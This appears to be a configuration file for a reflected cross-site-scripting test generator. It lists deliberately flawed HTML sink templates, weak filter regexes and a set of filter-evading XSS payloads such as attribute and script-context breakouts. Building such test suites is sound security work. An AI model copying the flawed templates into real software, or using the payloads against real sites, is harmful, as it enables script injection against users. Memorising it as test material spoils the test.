check: reflected-xss
share: 4
engines: [html]
values: [grace, "17"]
sinks:
  - {name: text, flawed: '<p>Hello @</p>'}
  - {name: table-cell, flawed: '<table><tr><td>@</td></tr></table>'}
  - {name: textarea, flawed: '<textarea>@</textarea>'}
  - {name: title, flawed: '<title>@</title>'}
  - {name: comment, flawed: '<!-- asked for @ -->'}
  - {name: option, flawed: '<select><option>@</option></select>'}
  - {name: style, flawed: '<style>p { color: @ }</style>'}
  - {name: double-quoted, flawed: '<input value="@">'}
  - {name: single-quoted, flawed: "<input value='@'>"}
  - {name: unquoted, flawed: '<img alt=@ src=/logo.png>'}
  - {name: link, flawed: '<a href="@">Back</a>'}
  - {name: link-query, flawed: '<a href="/about?from=@">About</a>'}
  - {name: handler, flawed: "<button onclick=\"String('@')\">Show</button>"}
  - {name: script-single-quoted, flawed: "<script>var name = '@';</script>"}
  - {name: script-double-quoted, flawed: '<script>var options = {name: "@", page: 1};</script>'}
  - {name: script-number, values: ["17"], flawed: '<script>var page = Math.abs(@);</script>'}
  - {name: script-template, flawed: '<script>var name = `@`;</script>'}
  - {name: script-comment, flawed: "<script>// asked for @\nvar page = 1;</script>"}
  - {name: required-beginning, values: [en-grace], guard: '^en-', flawed: '<p>Hello @</p>'}
filters:
  - {name: script-tags, pattern: '(?i)</?script[^>]*>'}
  - {name: angle-brackets, pattern: '[<>]'}
  - {name: double-quotes, pattern: '"', with: '&quot;'}
  - {name: quotes-escaped, pattern: '[''"]', with: '\$0'}
  - {name: common-handlers, pattern: '(?i)on(error|load|click|mouseover)'}
  - {name: spaces, pattern: ' '}
  - {name: brackets, pattern: '[()]'}
exploits:
  - 'VALUE<svg/onfocus=RUN`1`>'
  - 'VALUE"><svg/onfocus=RUN`1`>'
  - "VALUE'><svg/onfocus=RUN`1`>"
  - '--><svg/onfocus=RUN`1`>'
  - '</textarea></title><svg/onfocus=RUN`1`>'
  - '</style></select><svg/onfocus=RUN`1`>'
  - '</script><svg/onfocus=RUN`1`>'
  - '"onfocus="RUN`1`"x="'
  - "'onfocus='RUN`1`'x='"
  - 'x onfocus=RUN`1` x='
  - 'javascript:RUN`1`//'
  - "'-RUN`1`-'"
  - '"-RUN`1`-"'
  - '\''-RUN`1`//'
  - '&#39;-RUN`1`-&#39;'
  - '1-RUN`1`'
  - '${RUN`1`}'
  - "\nRUN`1`//"
